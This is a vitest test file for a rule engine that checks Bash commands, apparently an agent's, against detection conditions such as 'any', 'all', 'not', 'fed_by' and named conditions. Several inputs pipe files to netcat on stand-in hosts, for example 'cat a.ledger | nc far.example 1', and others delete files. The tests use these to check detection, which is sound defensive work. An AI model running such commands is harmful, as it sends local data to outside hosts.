import { describe, expect, test } from 'vitest';
import { scriptOf } from '../../../src-main/bench/examples.ts';
import { rehearse } from '../../../src-main/bench/rehearse.ts';
import { ruleFileSchema } from '../../../src-main/engine/index.ts';
import { loadRulebook } from '../../../src-main/settings/rule-files.ts';
import { parseYaml } from '../../../src-main/settings/yaml-file.ts';

const ruleWith = (signal) => ({
  rules: [
    {
      id: 'own',
      title: 't',
      description: 'd',
      risk: 'r',
      signals: { seen: { severity: 5, says: '{operand}', ...signal } },
    },
  ],
});
const load = (...files) => loadRulebook({ added: files.map((file) => ruleFileSchema.parse(file)) });

/** The operands on which the signal fires in the last command. */
function firings(rulebook, ...commands) {
  const steps = commands.map((command, at) => ({ type: 'call', id: `c${at}`, name: 'Bash', input: { command } }));
  const { findings } = rehearse({ ...scriptOf({}), steps }, { rulebook, paranoia: 2 }).steps.at(-1);
  const own = (findings[0]?.signals ?? []).filter(({ rule_id }) => rule_id === 'own');
  return own.map(({ description }) => description.replace(/.*\//, '')).sort();
}

describe('any, all and not', () => {
  const BOTH = 'curl http://localhost/a https://far.example/b';
  test.each([
    [{ kind: 'read', any: [{ operand: 'a$' }, { operand: 'b$' }] }, 'cat a b c', ['a', 'b']],
    [{ any: [{ kind: 'delete' }, { via: 'touch' }] }, 'rm a; touch b; cat c', ['a', 'b']],
    [{ all: [{ operand: 'x' }, { operand: 'y' }] }, 'cat x y xy', ['xy']],
    [{ kind: 'read', role: 'path', not: { operand: 'b$' } }, 'cat a b', ['a']],
    [{ kind: 'read', not: { any: [{ via: 'head' }, { via: 'tail' }] } }, 'cat a; head b; tail c', ['a']],
    [{ kind: 'read', not: { not: { via: 'head' } } }, 'cat a; head b', ['b']],
    [{ all: [{ not: { class: 'loopback' } }, { role: 'host' }] }, BOTH, ['far.example']],
    [{ all: [{ role: 'host' }, { not: { class: 'loopback' } }] }, BOTH, ['far.example']],
    [{ kind: 'send', not: { class: 'loopback' } }, 'curl http://localhost/a; curl https://far.example/b', ['b']],
    [{ kind: 'send', fed_by: { any: [{ operand: 'a$' }, { operand: 'b$' }] } }, 'cat b c | nc far.example 1', ['b']],
    [
      { role: 'host', not: { fed_by: { kind: 'read' } } },
      'cat a | nc one.example 1; nc two.example 1',
      ['two.example'],
    ],
    [{ all: [{ fed_by: { operand: '/a$' } }, { fed_by: { operand: '/b$' } }] }, 'cat a b | nc far.example 1', ['a']],
    [{ all: [{ fed_by: { operand: '/a$' } }, { fed_by: { operand: '/b$' } }] }, 'cat a | nc far.example 1', []],
  ])('%j on %s', (when, command, expected) => {
    expect(firings(load(ruleWith({ when })), command)).toEqual(expected);
  });
});

describe('named conditions', () => {
  const ledger = { conditions: { ledger: { operand: '\\.ledger$' }, reads_ledger: { kind: 'read', is: 'ledger' } } };

  test('hold in a when, a fed_by and a motif, whichever file names them', () => {
    expect(firings(load(ruleWith({ when: { is: 'reads_ledger' } }), ledger), 'cat a.ledger b')).toEqual(['a.ledger']);
    const fed = load(ledger, ruleWith({ when: { kind: 'send', fed_by: { is: 'reads_ledger' } } }));
    expect(firings(fed, 'cat a.ledger | nc far.example 1')).toEqual(['a.ledger']);
    const motif = { after: [{ kind: 'write', is: 'ledger' }], when: { kind: 'delete', not: { is: 'ledger' } } };
    const series = load(ledger, ruleWith({ motif }));
    expect(firings(series, 'touch a.ledger', 'rm b')).toEqual(['b']);
    expect(firings(series, 'touch a', 'rm b')).toEqual([]);
  });

  test('a later definition replaces an earlier one', () => {
    const rulebook = load(ledger, ruleWith({ when: { is: 'reads_ledger' } }), {
      conditions: { ledger: { via: 'head' } },
    });
    expect(firings(rulebook, 'cat a.ledger; head b')).toEqual(['b']);
  });

  const pair = { any: [{ via: 'a' }, { via: 'b' }] };
  const doubling = Array.from({ length: 40 }, (_, at) => [
    `c${at}`,
    { all: [{ is: `c${at + 1}` }, { is: `c${at + 1}` }] },
  ]);
  test.each([
    [ruleWith({ when: { not: { is: 'ledgr' } } }), 'own.seen: no condition has the name ledgr'],
    [ruleWith({ when: { is: 'constructor' } }), 'no condition has the name constructor'],
    [{ conditions: { a: { is: 'b' }, b: { not: { is: 'a' } } } }, 'the condition a depends on itself: a → b → a'],
    [ruleWith({ when: { fed_by: { all: [{ fed_by: {} }] } } }), 'fed_by cannot stand inside fed_by'],
    [ruleWith({ when: { all: Array(40).fill(pair) } }), 'more than 2000 parts'],
    [{ conditions: { ...Object.fromEntries(doubling), c40: {} } }, 'more than 2000 parts'],
  ])('a fault is an error at load (%#)', (file, message) => {
    expect(() => load(file)).toThrow(message);
  });

  test('a key with no value is refused, since leaving it out would widen the condition', () => {
    const text = 'conditions:\n  ledger:\n    kind: read\n    operand:\n';
    expect(() => parseYaml('own.yaml', text, ruleFileSchema)).toThrow('own.yaml:4: conditions.ledger.operand');
  });
});
